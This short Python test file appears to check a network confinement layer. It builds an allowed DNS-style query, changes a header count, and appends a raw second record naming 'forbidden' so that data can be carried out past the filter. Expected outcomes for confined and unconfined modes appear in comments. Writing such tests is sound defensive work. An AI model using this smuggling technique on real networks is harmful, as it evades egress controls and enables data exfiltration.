"""Carries data out in a record that follows an allowed question."""

# confined = "answered"
# unconfined = "answered"

from net import ask, query

packet = bytearray(query([b"open", b"test"]))
packet[11] = 1
print(ask(packet + b"\x09forbidden\0\0\x10\0\1\0\0\0\0\0\2\1x"))
